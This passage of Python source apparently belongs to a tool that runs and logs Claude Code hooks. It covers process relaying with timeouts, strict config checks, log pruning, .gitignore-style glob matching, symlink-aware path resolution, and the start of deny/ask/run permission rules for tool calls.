        if self.wakeup_reader in ready:
            posix.read(self.wakeup_reader, 512)
        self.take_signals()
        if self.status is None:
            pid, status = posix.waitpid(self.pid, posix.WNOHANG)
            if pid:
                self.status = posix.waitstatus_to_exitcode(status)
                self.ended = time.monotonic()
        return bool(ready)

    def transfer(self, timeout: float | None) -> list[Any]:
        """Wait until a stream is ready, advance each that is, and return their descriptors."""
        readers: dict[Any, Callable[[], None]] = {self.wakeup_reader: lambda: None}
        writers: dict[Any, Callable[[], None]] = {}
        for stream in self.streams:
            if stream.is_open and stream.pending:
                writers[stream.sink] = stream.advance
            elif stream.is_open:
                readers[stream.source] = stream.advance
        # Our end of the hook's stdin turns readable when the hook closes its own.
        hangup = [self.stdin.sink] if self.stdin.is_open else []
        readable, writable, _ = self.select([*readers, *hangup], list(writers), [], timeout)
        for fd in readers.keys() & readable:
            readers[fd]()
        for fd in writable:
            writers[fd]()
        if self.stdin.sink in readable:
            self.close_stdin_on_hangup()
        return readable + writable

    def close_stdin_on_hangup(self) -> None:
        """Close our end of the hook's stdin if the hook has closed its end."""
        if self.stdin.is_open and not attempt(posix.read, self.stdin.sink, CHUNK):
            self.stdin.close()

    def wait(self, seconds: float = 1e8, until_killed: bool = False) -> None:
        deadline = time.monotonic() + seconds
        while self.status is None and time.monotonic() < deadline:
            if until_killed and self.killed:
                break
            left = max(0, deadline - time.monotonic())
            self.step(min(left, SIGNAL_POLL))

    def has_open_output(self) -> bool:
        return self.stdout.is_open or self.stderr.is_open

    def has_open_stream(self) -> bool:
        return self.stdin.is_open or self.has_open_output()

    def drain(self) -> None:
        """Pass on what the hook wrote. Bounded, as a child that it left may write for ever."""
        outputs = (self.stdout, self.stderr)
        for _ in range(256):
            has_unsent = any(stream.is_open and stream.pending for stream in outputs)
            timeout = None if has_unsent else 0  # wait to pass output on, but not for more of it
            if not self.has_open_stream() or not self.step(timeout):
                break

    def read_late_output(self) -> None:
        """Listen to leftover children for as long as the client does: a late answer counts."""
        while self.has_open_output() and not self.killed and not self.went_quiet:
            had_output = self.step(QUIET_SECONDS)
            self.went_quiet = not had_output or time.monotonic() > self.ended + LEFTOVER_SECONDS

    def relay_to_the_end(self) -> None:
        while self.has_open_stream():
            self.step(None)

    def ms(self) -> float:
        end = time.monotonic() if self.status is None else self.ended
        return round((end - self.began) * 1000, 1)

    def result(self, tool: str = "") -> Result:
        result = Result(
            None if self.killed else self.status,
            self.stdout.text(),
            self.stderr.text(),
            went_quiet=self.went_quiet,
            one_shot=getenv("CLAUDE_CODE_ENTRYPOINT") == "sdk-cli",
            tool=tool,
        )
        result.signalled_itself = self.signalled_itself
        return result

    def close(self) -> None:
        _signal.set_wakeup_fd(-1)
        for number, handler in self.old_handlers.items():
            _signal.signal(number, handler)
        for stream in self.streams:
            stream.close()
        posix.close(self.wakeup_reader)
        posix.close(self.wakeup_writer)


def run_as_client(
    argv: Sequence[str],
    payload: bytes,
    cwd: str,
    env: Mapping[Any, Any],
    timeout: float,
    program: str = "",
) -> Process:
    """Run a hook as the client would: on sockets, in its own session, killed when time is up."""
    process = Process(payload=payload)
    process.start(program or argv[0], argv, env, cwd)
    process.wait(min(timeout, 1e8), until_killed=True)
    interrupted = process.killed
    if process.status is None:
        process.killed = True
        for number in (_signal.SIGTERM, _signal.SIGKILL):
            attempt(posix.killpg, process.pid, number)
            process.wait(1)
    process.read_late_output()
    process.close()
    if interrupted:
        raise KeyboardInterrupt
    return process


# --- Config ---

MAX_CONFIG = 1 << 20
CONFIG_KEYS: Json = {
    "rules": list,
    "probes": list,
    "silence": list,
    "log": dict,
    "$schema": str,
    "description": str,
}
LOG_KEYS: Json = {"days": NUMBER, "megabytes": NUMBER}
KIND_NAMES = {str: "a string", list: "a list", dict: "an object", NUMBER: "a number above 0"}


class ConfigError(ExpectedError):
    def __init__(self, path: str, line: int, cause: str) -> None:
        super().__init__(f"{path}:{line}: {cause}")
        self.line = line
        self.cause = cause


class UniqueKeys(JsonDialect):
    @staticmethod
    def object_pairs_hook(pairs: list[tuple[str, Any]]) -> Json:
        value = {}
        for key, item in pairs:
            if key in value:
                raise ValueError(f'the key "{key}" appears twice in one object')
            value[key] = item
        return value


def json_failure(error: Any) -> tuple[int, str]:
    """The line of a ValueError from parsing, and its cause."""
    if not hasattr(error, "lineno"):
        return 1, f"not valid JSON: {error}"
    return error.lineno, f"not valid JSON at line {error.lineno}, column {error.colno}: {error.msg}"


def spelling_hint(word: str, choices: Iterable[str], otherwise: str = "check the spelling") -> str:
    from difflib import get_close_matches

    by_lower = {choice.lower(): choice for choice in choices}
    close = get_close_matches(word[:100].lower(), by_lower, 1)
    if close:
        return f'did you mean "{by_lower[close[0]]}"?'
    return otherwise


def user_config_path() -> str:
    return f"{getenv('HOME')}/.claude/hooktool.json"


class Config:
    """A hooktool.json. Anything unclear is an error, since a misspelt rule would guard nothing."""

    def __init__(self, path: str, read: Callable[[str], bytes | None] = read_file) -> None:
        self.path = path
        try:
            self.raw = read(path)
            self.check_file()
            self.text = "{}" if self.raw is None else decode(self.raw)
            self.data: Json = parse_json(self.text, UniqueKeys)
        except OSError as error:
            raise ConfigError(path, 1, f"cannot be read: {error.strerror}") from None
        except ValueError as error:
            raise ConfigError(path, *json_failure(error)) from None
        self.expect((), self.data, CONFIG_KEYS)

    def check_file(self) -> None:
        if self.raw is None and attempt(posix.readlink, self.path) and not exists(self.path):
            raise OSError(0, "it is a link to a file that is missing")
        if len(self.raw or b"") > MAX_CONFIG:
            raise OSError(0, f"larger than the limit of {MAX_CONFIG >> 20} MB")

    def refuse(self, keys: Keys, cause: str) -> NoReturn:
        """Raise a ConfigError that names the line of the value at `keys`."""
        at = json_start(self.text)
        for key in keys:
            at = next(each.value_start for each in members(self.text, at) if each.key == key)
        raise ConfigError(self.path, self.text.count("\n", 0, at) + 1, cause)

    def expect(self, keys: Keys, value: Any, kinds: Json, required: Sequence[str] = ()) -> None:
        """Refuse an object with an unknown key, a wrong type or a missing value."""
        if not isinstance(value, dict):
            self.refuse(keys, "expected an object")
        for key, item in value.items():
            if key not in kinds:
                advice = spelling_hint(key, kinds, f"the keys are {', '.join(kinds)}")
                self.refuse((*keys, key), f'unknown key "{key}"; {advice}')
            if not is_of_kind(item, kinds[key]) or (kinds[key] is NUMBER and item <= 0):
                self.refuse((*keys, key), f'"{key}" must be {KIND_NAMES[kinds[key]]}')
        for key in required:
            if not value.get(key):
                self.refuse(keys, f'"{key}" is missing or empty')

    def entries(self, section: str, kinds: Json, required: Sequence[str]) -> list[Json]:
        entries: list[Json] = self.data.get(section, [])
        for index, entry in enumerate(entries):
            self.expect((section, index), entry, kinds, required)
        return entries

    def log_bounds(self) -> tuple[float, float]:
        """Return the most days and the most bytes that the log may hold."""
        bounds = self.data.get("log", {})
        self.expect(("log",), bounds, LOG_KEYS)
        return bounds.get("days", 90), bounds.get("megabytes", 512) * (1 << 20)


# --- Log writer ---

RECORD_VERSION = 1
HOOK_KEYS = ("tag", "scope", "event", "hook", "id", "tool", "match")
SERIES_KEYS = (*HOOK_KEYS, "rule", "probe", "away", "tree")
CALLER_KEYS = ("agent_type", "agent_id", "session", "call")
OUTCOME_KEYS = ("effect", "fault", "detail", "version", "lost", "did")
RECORD_KEYS = ("v", "ts", *SERIES_KEYS, *CALLER_KEYS, "exit", "ms", *OUTCOME_KEYS)
OPTIONAL_KEYS = ("match", "rule", "probe", "away", "tree", "call", "version", "lost", "did")
UNRECORDED_SUBJECTS = ("", "tool_name", "file_path")  # the tool has its own key; a path is private
PROBE_SESSION, SELF_TEST_SESSION = "hooktool-probe", "hooktool-self-test"
PRUNE_EVERY = 1 << 16  # bytes appended
DAY = 86400


def timestamp(seconds: float) -> str:
    milliseconds = int(seconds % 1 * 1000)
    return time.strftime("%Y-%m-%dT%H:%M:%S", time.gmtime(seconds)) + f".{milliseconds:03}Z"


def encode_record(record: Json) -> bytes:
    """Encode a log line. The fixed order of keys lets `Tally` read most lines without parsing."""
    ordered = {}
    for key in RECORD_KEYS:
        value = record.get(key)
        if isinstance(value, str):
            value = value[:200].encode(errors="replace").decode()
        if value or key not in OPTIONAL_KEYS:
            ordered[key] = value
    return dump_json(ordered).encode() + b"\n"


def occasion_fields(payload: Json) -> Json:
    """Return the part of a record that comes from the payload."""
    sources = {
        "event": "hook_event_name",
        "tool": "tool_name",
        "agent_type": "agent_type",
        "agent_id": "agent_id",
        "session": "session_id",
        "call": "tool_use_id",
    }
    subject = subject_field(payload.get("hook_event_name"))
    if subject not in UNRECORDED_SUBJECTS:
        sources["match"] = subject
    return {key: payload[name] for key, name in sources.items() if type(payload.get(name)) is str}


def verdict_fields(verdict: Verdict) -> Json:
    fault = verdict.fault
    return {
        "effect": verdict.effect,
        "fault": fault and fault.kind,
        "detail": fault and fault.detail,
        "lost": verdict.lost,
        "did": verdict.did,
    }


def log_firing(
    hook_fields: Json, payload: Json, verdict: Verdict, status: int | None, ms: float
) -> None:
    """Append one record. `hook_fields` say which hook this is."""
    session = payload.get("session_id")
    record = {
        "v": RECORD_VERSION,
        "ts": timestamp(time.time() - ms / 1000),
        **hook_fields,
        **occasion_fields(payload),
        **verdict_fields(verdict),
        "probe": session == PROBE_SESSION,
        "exit": status,
        "ms": ms,
    }
    if session != SELF_TEST_SESSION:
        append_to_log(current_log_name(), encode_record(record))
        save_folder_of_tag(hook_fields["tree"] or hook_fields["tag"], hook_fields["folder"])


def save_folder_of_tag(tag: str, folder: str) -> None:
    """Save which folder a tag stands for, since a renamed project goes on logging."""
    path = our_path(f"places/{tag}")
    if not exists(path):
        write_disposable(path, encode_path(folder))


def append(path: str, line: bytes, create: bool = True) -> int:
    """Append in one write, so that parallel hooks never interleave. Return the file's new size."""
    flags = posix.O_WRONLY | posix.O_APPEND | posix.O_NOFOLLOW
    fd = open_regular(path, flags | posix.O_CREAT if create else flags)
    try:
        posix.write(fd, line)
        return posix.lseek(fd, 0, 1)  # 1 is SEEK_CUR, so this is where the write ended
    finally:
        posix.close(fd)


def append_to_log(name: str, line: bytes) -> None:
    """Append a line, and prune the log when a file is begun or has grown by PRUNE_EVERY."""
    path = our_path(f"log/{name}")
    try:
        size = append(path, line, create=False)
    except FileNotFoundError:
        attempt(posix.mkdir, our_path("log"), 0o700)
        size = append(path, line)
    is_first = size == len(line)
    if is_first:  # the list of files ever begun tells a quiet day from a deleted one
        attempt(append, our_path("days"), f"{name} {time.time()}\n".encode())
    has_passed_a_multiple = size % PRUNE_EVERY < len(line)
    if is_first or has_passed_a_multiple:
        prune_log(name)


def is_log_name(name: str) -> bool:
    """Whether a name is like 2026-01-31.jsonl, or like 2026-01-31.NANOSECONDS.jsonl."""
    return name.endswith(".jsonl") and name[:10].replace("-", "").isdigit()


def log_files() -> list[str]:
    """List the log's file names, oldest first."""
    return sorted(filter(is_log_name, attempt(posix.listdir, our_path("log")) or ()))


def current_log_name() -> str:
    """Name today's file, or a later one that a wrong clock began, to keep the order of writing."""
    newest = max([timestamp(time.time()), *log_files()[-1:]])
    return f"{newest[:10]}.jsonl"


def prune_log(current: str) -> None:
    """Delete the oldest files past either bound.

    Unreadable bounds raise: a typo must not cost anyone their log. Age is counted in days that
    have a log, since the calendar is only as good as the clock.
    """
    days, limit = Config(user_config_path()).log_bounds()
    path = our_path(f"log/{current}")
    if posix.stat(path).st_size > limit / 2:  # so that one busy day can go piece by piece
        posix.rename(path, our_path(f"log/{current[:10]}.{time.time_ns()}.jsonl"))
    total = PRUNE_EVERY  # room for what is appended before the next pruning
    days_seen = set()
    for index, name in enumerate(reversed(log_files())):
        if status := attempt(posix.lstat, our_path(f"log/{name}")):  # another may be pruning too
            total += status.st_size
        days_seen.add(name[:10])
        is_too_old = len(days_seen) > days + 1
        is_too_much = total > limit and index > 0  # the newest file always stays
        if is_too_old or is_too_much:
            attempt(posix.unlink, our_path(f"log/{name}"))


# --- Globs ---

CHARACTER_CLASSES = {  # each pair of characters is a range, so "azAZ" is a-z and A-Z
    "alpha": "azAZ",
    "digit": "09",
    "alnum": "azAZ09",
    "upper": "AZ",
    "lower": "az",
    "xdigit": "09afAF",
    "graph": "!~",
    "space": "\t\r  ",
    "blank": "\t\t  ",
    "punct": "!/:@[`{~",
    "print": " ~",
    "cntrl": "\0\x1f",
}


class CharacterSet:
    """A bracket in a glob, such as [!a-z_]."""

    def __init__(self, negated: bool) -> None:
        self.negated = negated
        self.ranges: list[tuple[str, str]] = []

    def __contains__(self, character: str) -> bool:
        for low, high in self.ranges:
            if low <= character <= high:
                return not self.negated
        return self.negated

    def read_member(self, pattern: str, at: int) -> int:
        """Add the member at `at`, such as `[:digit:]`, `a-z` or `_`, and return its end."""
        end = pattern.find("]", at + 2)
        if pattern.startswith("[:", at) and end > at + 2 and pattern[end - 1] == ":":
            class_name = pattern[at + 2 : end - 1]
            bounds = CHARACTER_CLASSES[class_name]
            self.ranges += zip(bounds[::2], bounds[1::2])
            return end + 1
        if pattern[at] == "\\":
            at += 1
        low = pattern[at]
        self.ranges.append((low, low))  # git matches it even if its range runs backwards
        if pattern[at + 1] == "-" and pattern[at + 2] != "]":
            at += 2
            if pattern[at] == "\\":
                at += 1
            self.ranges.append((low, pattern[at]))
        return at + 1


ANY_RUN = object()
WILDCARDS = {"*": ANY_RUN, "?": CharacterSet(negated=True)}


def read_bracket(pattern: str, at: int) -> tuple[CharacterSet, int]:
    """Read the set of characters whose `[` is just before `at`. Return it and its end."""
    found = CharacterSet(negated=pattern.startswith(("!", "^"), at))
    if found.negated:
        at += 1
    at = found.read_member(pattern, at)  # the first member may be a `]`
    while pattern[at] != "]":
        at = found.read_member(pattern, at)
    return found, at + 1


def name_parts(pattern: str) -> list[Any]:
    """Split a glob for one name into parts: each a character, a CharacterSet or ANY_RUN.

    A stray `[` or backslash, or an unknown class, raises a LookupError.
    """
    parts: list[Any] = []
    at = 0
    while at < len(pattern):
        character = pattern[at]
        at += 1
        if character == "\\":
            parts.append(pattern[at])
            at += 1
        elif character == "[":
            characters, at = read_bracket(pattern, at)
            parts.append(characters)
        else:
            parts.append(WILDCARDS.get(character, character))
    return parts


def name_fits(pattern: str, name: str) -> bool:
    """Whether a name fits a glob. The usual globs take a short way, as rules run often."""
    if "[" not in pattern and "\\" not in pattern and "?" not in pattern:
        head, star, tail = pattern.partition("*")
        if not star:
            return pattern == name
        if not tail.strip("*") or "*" not in tail:  # as in `build**` or `test_*.py`
            return name.startswith(head) and name[len(head) :].endswith(tail.strip("*"))
    return fits_wildcards(name_parts(pattern), name, ANY_RUN, part_allows)


def part_allows(part: Any, character: str) -> bool:
    return character in part


def why_glob_invalid(pattern: str) -> str | None:
    """Say why a pattern could never match as its author means."""
    names = pattern.removeprefix("!").strip("/").split("/")
    if {"", ".", ".."}.intersection(names) or names[0] == "~" or pattern.startswith("#"):
        return "must be a path from the project root, without `.`, `..`, `~`, `//` or a leading `#`"
    if "$CLAUDE_" in pattern or "${" in pattern or pattern.startswith("$HOME"):
        return "uses a variable; patterns start at the project root as they are"
    return why_glob_syntax_invalid(pattern, names)


def why_glob_syntax_invalid(pattern: str, names: list[str]) -> str | None:
    in_braces = pattern.partition("{")[2].rpartition("}")[0]
    if "\\" not in pattern and ("|" in pattern or "," in in_braces):
        return "uses `|` or braces, which .gitignore patterns lack; list each pattern"
    if ("[" in pattern or "\\" in pattern) and not all(attempt(name_parts, n) for n in names):
        return "has an unclosed bracket or a stray backslash"
    return None


def with_two_stars(part: str) -> str:
    """Git reads a longer run of stars as two."""
    return "**" if len(part) > 2 and not part.strip("*") else part


class Glob:
    """One line of a .gitignore."""

    def __init__(self, pattern: str) -> None:
        trimmed = pattern.rstrip(" ")
        backslashes = len(trimmed) - len(trimmed.rstrip("\\"))
        if backslashes % 2:  # the last one escapes a space, which therefore stays
            trimmed = pattern[: len(trimmed) + 1]
        body = trimmed.removeprefix("!")
        self.is_exception = pattern[0] == "!"
        self.folders_only = body.endswith("/")
        self.parts = body.strip("/").split("/")
        if "/" not in body.rstrip("/"):  # a bare name fits at any depth
            self.parts.insert(0, "**")
        if "***" in body:
            self.parts = [with_two_stars(part) for part in self.parts]
        if self.parts[-1] == "**":  # `src/**` fits all that is inside src, but not src itself
            self.parts.append("*")

    def fits(self, names: list[str], is_folder: bool) -> bool:
        if self.folders_only and not is_folder:
            return False
        if not name_fits(self.parts[-1], names[-1]):
            return False
        return fits_wildcards(self.parts, names, "**", name_fits)


def last_matching_glob(globs: list[Glob], names: list[str], is_folder: bool) -> Glob | None:
    for glob in reversed(globs):
        if glob.fits(names, is_folder):
            return glob
    return None


def path_fits(patterns: Sequence[str], path: str, is_folder: bool = False) -> bool:
    """Whether git would ignore `path`: the last pattern wins, and a folder takes all inside it."""
    names = path.split("/")
    globs = [glob for glob in map(Glob, patterns) if name_fits(glob.parts[0], names[0])]
    if not globs:
        return False
    for depth in range(1, len(names) + 1):
        glob = last_matching_glob(globs, names[:depth], is_folder or depth < len(names))
        if glob and not glob.is_exception:
            return True
    return False


# --- Targets ---
# A rule's patterns must match a file under any of its names: through a symlink, a hardlink or a
# worktree, and in any case on a disk that ignores case.

DEPENDENCY_FOLDERS = """node_modules bower_components vendor site-packages venv .venv .tox .nox
    __pycache__ .cache Caches .npm .pnpm-store .yarn .cargo .rustup .gradle .m2 .pyenv .nvm .shiv
    .mypy_cache .pytest_cache .ruff_cache .next .terraform .Trash""".split()
MAX_FOLDERS = 2000  # the most folders that are searched for links


def composed(text: str) -> str:
    """Give accents and Hangul one spelling, since macOS writes them decomposed."""
    if text.isascii():
        return text
    from unicodedata import normalize

    return normalize("NFC", text)


def folded(text: str) -> str:
    """Spell a name as a disk that ignores case compares it."""
    return composed(text).lower()


def ignores_case(root: str) -> bool:
    """Whether a project's disk ignores case: whether .CLAUDE, say, is the same as .claude."""
    for path in (f"{root}/.claude", root):
        other = f"{parent(path)}/{basename(path).swapcase()}"
        if other != path and exists(path):
            return file_identity(other) == file_identity(path)
    return False


class LinkIndex:
    """A project's folders and links. A folder is listed again only when it has changed."""

    def __init__(self, root: str, first_names: list[str], spell: Callable[[str], str]) -> None:
        self.root = root
        self.first_names = first_names  # patterns for the entries of the root that matter
        self.spell = spell
        self.folders = [""]  # paths from the root, each with a final slash
        self.links: dict[str, str] = {}  # each link, and the real path that it leads to
        name = f"links-{digest(repr((root, first_names)))}"
        # The cache as it was, and as it is to be: each folder's ctime, subfolders and links.
        self.known = load_runtime_cache(name) or {}
        self.settled: dict[str, tuple[int, list[str], list[str]]] = {}
        for folder in self.folders:  # `visit` adds to the list
            attempt(self.visit, folder)
        if self.settled != self.known:
            save_runtime_cache(name, self.settled)

    def visit(self, folder: str) -> None:
        """Note one folder's subfolders and links, from the cache if it has not changed."""
        changed = posix.stat(f"{self.root}/{folder}").st_ctime_ns
        entry: Any = self.known.get(folder)
        is_known = entry and entry[0] == changed
        if not is_known:
            entry = (changed, *self.listing(folder))
        if is_known or is_settled(changed):
            self.settled[folder] = entry
        _, subfolders, links = entry
        self.folders += subfolders
        for link in links:
            self.follow(link)
        del self.folders[MAX_FOLDERS:]

    def follow(self, link: str) -> None:
        target = real_path(f"{self.root}/{link}")
        if is_inside(f"{self.root}/{link}", target):
            return  # a link to a folder above it would give every file a second name
        if target not in self.links.values():
            self.folders.append(f"{link}/")
        self.links[link] = target

    def add_named(self, globs: list[Glob]) -> None:
        """Follow each link that a pattern spells out, even in a folder that is not searched."""
        for glob in globs:
            path = "/".join(glob.parts)
            if "*" not in path and attempt(posix.readlink, f"{self.root}/{path}"):
                self.follow(path)

    def listing(self, folder: str) -> tuple[list[str], list[str]]:
        """Return a folder's subfolders and its links."""
        subfolders, links = [], []
        for entry in posix.scandir(f"{self.root}/{folder}"):
            if not folder and not self.matters(entry.name):
                continue
            if entry.is_symlink():
                links.append(folder + entry.name)
            elif entry.is_dir() and not holds_dependencies(folder + entry.name):
                subfolders.append(f"{folder}{entry.name}/")
        return sorted(subfolders), links

    def matters(self, name: str) -> bool:
        return any(name_fits(pattern, self.spell(name)) for pattern in self.first_names)

    def other_names(self, real: str) -> list[str]:
        """List the paths from the root that reach a file through a link, or are hardlinks to it."""
        names = []
        for link, target in self.links.items():
            if is_inside(real, target):
                names.append(link + real.removeprefix(target))
        status = attempt(posix.stat, real)
        if status and status.st_mode & FILE_TYPE == REGULAR and status.st_nlink > 1:
            names += self.with_inode(status.st_ino)
        return names

    def with_inode(self, inode: int) -> Iterator[str]:
        for folder in self.folders:
            for entry in attempt(posix.scandir, f"{self.root}/{folder}") or ():
                if entry.inode() == inode:
                    yield folder + entry.name


def holds_dependencies(folder: str) -> bool:
    """Whether a folder holds dependencies or copies, whose links lead back to the project."""
    return basename(folder) in (".git", *DEPENDENCY_FOLDERS) or folder == ".claude/worktrees"


def projects_around(path: str) -> Iterator[str]:
    """Yield the projects that hold a path, from the innermost outwards."""
    home = real_path(getenv("HOME") or "/")
    root = nearest_with(parent(path), PROJECT_MARKS)
    while root and root not in (home, "/"):
        yield root
        root = nearest_with(parent(root), PROJECT_MARKS)


def named_path(payload: Json, root: str) -> str:
    """Return the full path of the file that a tool call names, or ""."""
    for key in PATH_FIELDS:
        path = dig(payload, "tool_input", key)
        if path and isinstance(path, str):
            if path.startswith("~/"):
                path = getenv("HOME") + path[1:]
            return join_path(payload.get("cwd") or root, path).encode(errors="replace").decode()
    return ""


def spellings_of(path: str) -> list[str]:
    """List the ways to write a path, since a rule may use any of them.

    One has all its links followed. The others have them followed only as far as some folder.
    """
    written, real = real_path(path, links=0), real_path(path)
    spellings = {real, real_path(written)}  # the client drops `..` before it follows links
    if written != real:
        for folder in filter(exists, ancestors(parent(written))):
            spellings.add(real_path(folder) + written.removeprefix(folder))
    return sorted(spellings)


def add_disk_facts(result: Result, payload: Json) -> None:
    """Add to a result what `judge` needs to know about files."""
    if payload.get("hook_event_name") == "WorktreeCreate":
        last_line = result.stdout.strip().rpartition("\n")[2]
        result.names_no_folder = not exists(last_line.strip())
    if result.stderr and is_editing_tool(result.tool):
        result.edits_broken_json = edits_broken_json(payload)


def edits_broken_json(payload: Json) -> bool | None:
    """Whether an edit has left a JSON file that does not parse. None if that cannot be known."""
    path = named_path(payload, current_folder())
    if not path:
        return None
    is_done = payload.get("hook_event_name") == "PostToolUse"
    text = read_text(path) if is_done else str(dig(payload, "tool_input", "content"))
    is_named_as_json = path.endswith((".json", ".ipynb"))
    if not (is_named_as_json or text.lstrip().startswith("{")):
        return False
    if not is_done:  # a guard that cannot parse lets the edit through, so it is never excused
        return None
    if not exists(path) or json_or_none(text) is not None:
        return False
    return True if is_named_as_json else None  # JSON Lines or a template may be sound


class Target:
    """The file that a tool call names, as paths from a project's root.

    With `anywhere`, that is each project that holds the file, besides the session's. The links
    that `patterns` may fit give it further names.
    """

    def __init__(
        self, payload: Json, root: str, patterns: Iterable[str] = (), anywhere: bool = False
    ) -> None:
        self.real = ""
        self.spell = composed
        self.patterns = patterns
        # The file's paths under each root, the session's root first.
        self.paths: dict[str, list[str]] = {}
        self.linked: list[str] | None = None
        if not (path := named_path(payload, root)):
            return
        self.real = real_path(path)
        if ignores_case(root):
            self.spell = folded
        spellings = spellings_of(path)
        roots = [root]
        if anywhere:
            for spelling in spellings:
                roots += projects_around(spelling)
        for top in dict.fromkeys(roots):
            paths = [self.path_from(top, spelling) for spelling in spellings]
            self.paths[top] = [each for each in paths if each]

    def path_from(self, root: str, spelling: str) -> str:
        """Return a path from the root, in this checkout or a worktree of it. "" for one outside."""
        in_main = (in_main_checkout(root), in_main_checkout(spelling))
        as_given = (root, spelling)
        for top, path in (in_main, as_given):
            prefix = top.rstrip("/") + "/"
            if self.spell(path).startswith(self.spell(prefix)):
                # The two may spell the prefix differently, so it is cut off by counting names.
                names = path.split("/")
                return "/".join(names[prefix.count("/") :])
        return ""

    def name(self) -> str:
        """Return the file's first path from a root, or "" if it lies under none."""
        for paths in self.paths.values():
            if paths:
                return paths[0]
        return ""

    def linked_names(self) -> list[str]:
        if self.linked is None:
            self.linked = list(self.find_linked_names())
        return self.linked

    def find_linked_names(self) -> Iterator[str]:
        """Yield the file's other names, through the links that the patterns could fit."""
        globs = [Glob(self.spell(pattern)) for pattern in self.patterns]
        globs = [glob for glob in globs if not glob.is_exception]
        first_names = sorted({glob.parts[0] for glob in globs})
        if not first_names:
            return
        for root in self.paths:
            checkout = root
            if path := self.path_from(root, self.real):
                checkout = self.real.removesuffix(f"/{path}")
            tree = LinkIndex(checkout, first_names, self.spell)
            tree.add_named(globs)
            yield from tree.other_names(self.real)

    def first_fit(self, patterns: list[str], paths: list[str]) -> str:
        """Return the first of the paths that the patterns fit, or ""."""
        if not patterns:
            return ""
        spelt = list(map(self.spell, patterns))
        for path in paths:
            if path_fits(spelt, self.spell(path), is_folder=is_directory(self.real)):
                return path
        return ""

    def fitting(self, patterns: list[str]) -> str:
        """Return the first of the file's names that the patterns fit, or "".

        If a `!` pattern fits it under one root, no further root or link is tried.
        """
        exceptions = [pattern[1:] for pattern in patterns if pattern.startswith("!")]
        for paths in self.paths.values():
            if path := self.first_fit(patterns, paths):
                return path
            if self.first_fit(exceptions, paths):
                return ""
        return self.first_fit(patterns, self.linked_names())


# --- Rules ---
# One PreToolUse hook applies all the rules of a hooktool.json, and gives one merged answer.

RULE_KEYS: Json = {
    "name": str,
    "description": str,
    "agents": list,
    "tools": str,
    "paths": list,
    "deny": str,
    "ask": str,
    "run": str,
    "timeout": NUMBER,
}
ACTIONS = ("deny", "ask", "run")
RUN_TIMEOUT = 60
RULES_BROKE = "hooktool cannot apply the rules"
PROJECT_COPY = ".claude/hooks/hooktool.py"
QUICK_START = (  # runs one function of a file, which Python would otherwise compile whole
    'import sys;s=open(sys.argv[1],"rb").read();a=s.index(b"\\ndef quick_start");'
    'exec(s[a:s.index(b"\\n# ==",a)]);quick_start(s,sys.argv[3][2:])'
)
# Fixed, so that a rule's history outlives the text of the command.
RULES_HOOK_IDS = {"project": "c53a2096ac55", "user": "fad6a0014f10"}
RULE_RESULTS = "hooktool"  # the key, in an answer to a probe, that says which rules applied
# The fields that we copy from the answer of a rule's command.
PASSED_ON = ("systemMessage", "continue", "stopReason")
PASSED_ON_SPECIFIC = ("additionalContext", "updatedInput")


def permission_answer(kind: str, reason: str) -> Json:
    return {
        "hookSpecificOutput": {
            "hookEventName": "PreToolUse",
            "permissionDecision": kind,
            "permissionDecisionReason": reason,
        }
    }


def check_command(scope: str) -> str:
    """Return the command of the rules hook.

    If that cannot run, it asks the user, because a block would also stop the repair.

    PowerShell sees only the first line, which takes up a pipe, and the last, which asks. In sh that
    `echo` is a function that does the work, so a here-document at the end reaches it.
    """
    name = copy = "~/.claude/hooktool/hooktool.py"
    if scope == "project":
        name, copy = PROJECT_COPY, f'"$CLAUDE_PROJECT_DIR"/{PROJECT_COPY}'
    cause = f"sh, python3 or {name} is missing or damaged"
    answer = permission_answer(
        "ask", f"{RULES_BROKE}: {cause}. Restore it, or run hooktool install."
    )
    work = f"python3 -I -S -c '{QUICK_START}' {copy} check --{scope} || printf '%s\\n' \"$1\""
    return f"cd .\n{SH_ONLY}echo() {{ {work}; }}\necho '{dump_json(answer)}'"


def rules_scope(command: str) -> str:
    """Return "project" or "user" if a command is the rules hook of any release, or else ""."""
    for scope in RULES_HOOK_IDS:
        if f"/hooktool.py check --{scope} || " in command:
            return scope
    return ""


def rules_in(config: Config) -> list[Json]:
    rules = config.entries("rules", RULE_KEYS, ("name",))
    names = set()
    for index, rule in enumerate(rules):
        cause = why_rule_invalid(rule)
        if rule["name"] in names:
            cause = "has the name of an earlier rule"
        if cause:
            config.refuse(("rules", index), f'rule "{rule["name"]}" {cause}')
        names.add(rule["name"])
    return rules


def why_rule_invalid(rule: Json) -> str | None:
    actions = rule.keys() & ACTIONS
    if len(actions) != 1 or not rule[actions.pop()].strip():
        return 'needs exactly one of "deny", "ask" and "run", with some text'
    for key in ("agents", "paths"):
        if key in rule and (cause := why_patterns_invalid(key, rule[key])):
            return cause
    if not is_matcher(tools := rule.get("tools", "*")):
        return f'has "tools": "{tools}", which is neither a list of names nor a regex'
    return None


def is_matcher(text: str) -> bool:
    if text == "*" or exact_names(text) or simple_regex(text):
        return True
    return bool(text.strip() and js_regex(text))


def why_patterns_invalid(key: str, patterns: list[Any]) -> str | None:
    if not patterns or not all(isinstance(each, str) and each.strip() for each in patterns):
        return f'needs one or more patterns in "{key}"'
    if all(pattern.startswith("!") for pattern in patterns):
        return f'has only exceptions in "{key}", which match nothing'
    for pattern in patterns:
        if cause := why_glob_invalid(pattern):
            return f'has the pattern "{pattern}", which {cause}'
    return None


def rule_tools(rule: Json) -> str:
    return str(rule.get("tools", EDITING_TOOLS if "paths" in rule else "*"))


def rule_covers(rule: Json, agent: str) -> bool:
    """Whether a rule is for an agent. The last pattern that fits decides, and `!` excepts."""
    for pattern in reversed(rule.get("agents", ["*"])):
        if name_fits(pattern.removeprefix("!"), agent):
            return not pattern.startswith("!")
    return False


def judge_rule_command(result: Result) -> Verdict:
    """Judge a rule's `run` command like a hook, except that any fault blocks."""
    if in_background({}, result):
        return Verdict("block", Fault("bad-output", "a rule's check cannot go into the background"))
    verdict = judge("PreToolUse", {}, result)
    verdict.did = tuple(word for word in verdict.did if word != "allow")  # it is never passed on
    verdict.lost = None
    if verdict.fault:
        verdict.effect = "block"
    return verdict


class Ruling:
    """What one rule made of a call."""

    def __init__(self, verdict: Verdict, reason: str = "", status: int | None = 0) -> None:
        self.verdict = verdict
        self.reason = reason
        self.status = status


def merge_fields(answers: list[Json], keys: Sequence[str]) -> Json:
    """Merge some fields of several answers. Texts are joined; of other values the last wins."""
    fields: Json = {}
    for answer in answers:
        for key in keys:
            if key not in answer or answer[key] is True:  # `"continue": true` is the default
                continue
